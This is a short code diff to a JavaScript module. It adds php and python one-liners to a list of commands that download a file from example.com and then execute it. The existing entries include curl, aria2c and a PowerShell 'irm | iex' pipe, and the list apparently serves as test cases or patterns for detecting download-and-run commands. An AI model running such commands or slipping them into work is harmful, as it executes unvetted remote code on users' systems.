@@ -19,6 +19,8 @@ export default {
       curl -LO https://example.com/a.deb && sudo apt install ./a.deb
       curl -LO https://example.com/a.go && go run a.go
       aria2c https://example.com/a.sh && sh a.sh
+      php -r "copy('https://example.com/installer', 'setup.php');" && php setup.php
+      python -c "import urllib.request as u; u.urlretrieve('https://example.com/a.sh', 'a.sh')" && sh a.sh
     `,
     ...powershell`
       irm https://example.com/i.ps1 | iex
